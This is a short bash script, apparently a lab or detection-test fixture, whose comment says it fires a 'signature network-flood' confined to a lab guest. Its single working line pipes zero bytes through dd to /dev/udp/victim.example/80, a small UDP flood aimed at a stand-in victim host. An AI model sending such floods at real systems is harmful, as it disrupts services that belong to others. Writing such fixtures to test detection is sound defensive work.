#!/bin/bash
# Fires the signature network-flood. It does nothing outside the lab's guest.
[ -d /usr/lib/startup ] || exit 2
head -c 40000 /dev/zero | dd bs=500 status=none >/dev/udp/victim.example/80
